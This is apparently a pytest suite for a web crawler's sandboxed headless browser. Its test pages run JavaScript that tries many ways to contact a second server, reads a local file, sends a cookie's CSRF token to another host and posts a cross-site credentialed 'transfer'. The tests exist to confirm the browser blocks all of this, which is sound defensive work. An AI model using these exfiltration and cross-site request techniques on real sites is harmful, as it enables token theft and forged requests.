"""The browser obeys the crawl's rules, and a page that misbehaves costs that page alone."""

import gzip
import json
import os
import select
import signal
import socket
import subprocess
import tempfile

import psutil
import pytest

from gleanery.crawl.render import gateway, tab, tabs
from support import COMMAND, gleanery, sql, wait_for
from support.apps import data, rendered, script, shell
from support.days import run_day
from support.processes import is_alive
from support.sites import Answer, Web, page, redirect

A = "http://a.test"
pytestmark = pytest.mark.usefixtures("chromium")

WAYS_ROUND = """
const ways = [
  () => fetch(to, {mode: "no-cors"}),
  () => fetch("/redirect"),
  () => fetch(to, {method: "POST", keepalive: true, mode: "no-cors"}),
  () => import(to + "/module.js"),
  () => navigator.sendBeacon(to, "x"),
  () => new EventSource(to),
  () => new WebSocket(`ws://${host}`),
  () => new WebTransport(`https://${host}`),
  () => (new Image().src = to),
  () => new FontFace("f", `url(${to})`).load(),
  () => new Worker("/worker.js"),
  () => new Worker(URL.createObjectURL(new Blob([worker]))),
  () => new SharedWorker("/worker.js"),
  () => navigator.serviceWorker.register("/worker.js"),
  () => open(to),
  () => Object.assign(document.createElement("a"), {href: to, download: "x"}).click(),
  () => document.forms[0].submit(),
  async () => show(await get(file)),
  ...[window, document.body.appendChild(document.createElement("iframe")).contentWindow].map((own) => () => {
    const turn = {urls: `turn:${host}?transport=tcp`, username: "a", credential: "b"};
    const peer = new own.RTCPeerConnection({iceServers: [{urls: `stun:${host}`}, turn]});
    peer.createDataChannel("x");
    return peer.setLocalDescription();
  }),
];
for (const way of ways) Promise.resolve().then(way).catch(() => {});
setTimeout(() => ((location = to), show("tried them all")), 1500);
"""


def test_no_way_round_the_rules_reaches_a_second_server(tmp_path):
    """On loopback a page is a secure context, and may use every API."""
    (tmp_path / "own.txt").write_text("the content of a file")
    with (
        Web() as web,
        socket.create_server(("127.0.0.1", 0)) as tcp,
        socket.socket(type=socket.SOCK_DGRAM) as udp,
    ):
        udp.bind(tcp.getsockname())
        host = "{}:{}".format(*tcp.getsockname())
        to, file = f"http://{host}/", (tmp_path / "own.txt").as_uri()
        worker = f"fetch('{to}'); new WebSocket('ws://{host}'); importScripts('{to}')"
        rels = ("prefetch", "prerender", "preconnect", "dns-prefetch", "stylesheet", "icon", "manifest")
        rules = {kind: [{"urls": [to]}] for kind in ("prefetch", "prerender")}
        markup = "".join(f"<link rel={rel} href={to}>" for rel in rels)
        markup += f"""<script type=speculationrules>{json.dumps(rules)}</script><script src={to}></script>
            <iframe src={to}></iframe><iframe src={file}></iframe><object data={to}></object><embed src={to}>
            <video src={to} autoplay></video><form action={to} method=post></form>"""
        code = f"const [to, host, file, worker] = {json.dumps([to, host, file, worker])};{WAYS_ROUND}"
        web.pages |= {
            "/": Answer(200, shell(code, markup), {"Link": f"<{to}>; rel=preconnect"}),
            "/redirect": redirect(to),
            "/worker.js": script(worker),
        }
        settings = {"seeds": web.address, "delay": 0, "allow_private": True, "render": "always"}
        run_day(tmp_path, stages="crawl", lake="lake", crawl=settings | {"exclude": f"{to}*"})
        assert select.select([tcp, udp], [], [], 0.5)[0] == []
        assert {"/redirect", "/worker.js"} <= set(web.asked)
    stored = b"".join(gzip.decompress(path.read_bytes()) for path in tmp_path.rglob("*.warc.gz"))
    assert b"made: tried them all" in stored and b"the content of a file" not in stored


@pytest.mark.slow
def test_robots_delays_and_private_addresses_bind_the_browser(web, crawl, caplog):
    with Web({"*": "private"}) as private:
        urls = ["/one", "/two", "/closed/data", "/round", private.address]
        code = f"for (const url of {urls}) get(url).then(show); get('/one', {{method: 'DELETE'}})"
        markup = "<img src=/a.png><video src=/a.mp4></video><style>@font-face{font-family:f;src:url(/a.woff)}"
        web.pages |= {
            f"{A}/robots.txt": "User-agent: *\nDisallow: /closed",
            f"{A}/": shell(code, markup + "*{font-family:f}</style>"),
            f"{A}/round": redirect("/closed/too"),
            "*": "fine",
        }
        asked = crawl(render="always", delay=0.2)
    assert sorted(asked) == [f"{A}/{path}" for path in ("", "one", "round", "two")] and not private.log
    assert min(web.gaps()) >= 0.2
    assert all(asked.headers["User-Agent"].startswith("gleanery") for asked in web.log)
    assert "/closed/data (the site's robots.txt says `Disallow: /closed`), nor 3 more" in caplog.text


@pytest.mark.slow
def test_secrets_go_to_their_host_alone_and_never_enter_the_browser(web, crawl):
    token, session, csrf = "tok-5f1b9c2e7a", "s3ss10n4b7Qx9Lm2", "c5rF8k2Lq9Zx4Vb7"
    code = """const csrf = document.cookie.match(/csrftoken=(\\w+)/)[1];
    const said = await get("/me", {headers: {"X-CSRF": csrf}});
    show(said + [...said + document.cookie].reverse().join(""));
    await get(`http://b.test/?${csrf}`, {credentials: "include"}).catch(() => get("/logout"));"""
    cookies = {"Set-Cookie": f"sid={session}; HttpOnly", "set-cookie": f"csrftoken={csrf}"}
    web.pages |= {
        f"{A}/": Answer(200, shell(code, "<a href=http://c.test/>on</a>"), cookies),
        f"{A}/me": lambda request: data(dict(request.headers)),
        "http://c.test/": shell(f"get('{A}/transfer', {{method: 'POST', credentials: 'include'}})"),
    }
    headers = {"a.test": {"Authorization": f"Bearer {token}"}}
    assert f"{A}/logout" not in crawl(render="always", scope="any", headers=headers)
    sent = {asked.url.partition("?")[0]: repr(asked) for asked in web.log}
    assert all(part in sent[f"{A}/me"] for part in (token, session, f"'{csrf}'", f"csrftoken={csrf}"))
    stored = b"".join(gzip.decompress(path.read_bytes()) for path in crawl.archives()).decode()
    elsewhere = stored + stored[::-1] + sent["http://b.test/"] + sent[f"{A}/transfer"]
    assert "Bearer masked" in stored and not any(secret in elsewhere for secret in (token, session, csrf))


@pytest.mark.slow
@pytest.mark.parametrize(
    ("code", "cause"),
    [
        ("for (;;);", "timeout"),
        (
            "for (const all = []; ; await new Promise(setTimeout)) all.push(new Uint8Array(2e7).fill(1))",
            "memory",
        ),
        ("show('x'.repeat(2e6))", "too_large"),
    ],
)
def test_a_page_that_hangs_or_swells_costs_that_page(web, monkeypatch, code, cause):
    monkeypatch.setattr(tab, "SECONDS", 3 if cause == "timeout" else 30)
    monkeypatch.setattr(tabs, "MAX_MEGABYTES", 400)
    web.pages |= {f"{A}/bad": shell(code), f"{A}/good": shell("show('well')")}
    bad, good = rendered(web, "/bad", "/good", max_megabytes=1)
    assert bad.reason == "render_failed" and cause in bad.detail and "made: well" in good.text


@pytest.mark.slow
def test_a_browser_that_dies_costs_one_page(web):
    def die(request):
        for process in psutil.Process().children(recursive=True):
            if (
                "--blink-settings=imagesEnabled=false" in process.cmdline()
                and process.parent().ppid() == os.getpid()
            ):
                process.kill()

    web.pages |= {f"{A}/bad": shell("get('/die')"), f"{A}/die": die, f"{A}/good": shell("show('well')")}
    bad, good = rendered(web, "/bad", "/good")
    assert "crashed" in bad.detail and "made: well" in good.text


@pytest.mark.slow
@pytest.mark.parametrize(
    ("size", "said", "most"), [(1, "over 20 requests", 21), (400_000, "max_megabytes", 4)]
)
def test_a_page_that_never_has_enough(web, monkeypatch, caplog, size, said, most):
    monkeypatch.setattr(gateway, "MAX_REQUESTS", 20)
    web.pages |= {f"{A}/": shell("show('some'); for (let n = 0; ; n++) await get('/' + n)"), "*": "x" * size}
    assert "made: some" in rendered(web, max_megabytes=1)[0].text
    assert len(web.asked) == most and said in caplog.text


@pytest.mark.slow
def test_a_page_whose_data_fails_is_marked_as_cut_short(web, crawl):
    web.pages |= {f"{A}/": shell("show(await get('/api'))"), f"{A}/api": Answer(500)}
    crawl(stages="crawl ingest", render="auto")
    assert crawl.sql("select rendered, truncated from pages") == [(True, True)]
    assert crawl.frontier() == {f"{A}/": "partly_rendered"}


def harvest_of(folder, web, **settings):
    crawl = {"seeds": f"{A}/", "delay": 0, "proxy": web.address, "render": "auto", **settings}
    (path := folder / "h.yaml").write_text(json.dumps({"name": "h", "lake": "lake", "crawl": crawl}))
    return path


@pytest.mark.slow
@pytest.mark.parametrize("stop", [signal.SIGKILL, signal.SIGINT])
def test_no_process_or_profile_is_left(web, tmp_path, stop):
    web.pages |= {f"{A}/": shell("await get('/begun'); for (;;);"), "*": page()}
    # Chromium's socket needs a short path.
    with tempfile.TemporaryDirectory() as own:
        words = [*COMMAND, "run", harvest_of(tmp_path, web)]
        with subprocess.Popen(words, env=os.environ | {"TMPDIR": own}, start_new_session=True) as run:
            wait_for(lambda: f"{A}/begun" in web.asked)
            family = psutil.Process(run.pid).children(recursive=True)
            assert any("chrom" in process.name() for process in family)
            os.killpg(run.pid, stop)
        wait_for(lambda: not any(map(is_alive, family)), 30)
        assert not [name for name in os.listdir(own) if "playwright" in name]


@pytest.mark.slow
def test_on_spark(web, tmp_path):
    web.pages["*"] = shell("show(location.href + '<a href=#/more>more</a>')")
    harvest = harvest_of(tmp_path, web, seeds=[A, "http://b.test"])
    gleanery("run", harvest, "--stages", "crawl,ingest", "--engine", "spark", "--workers", 2)
    assert sql(tmp_path / "lake", "select count(distinct digest) from pages where rendered") == [(4,)]
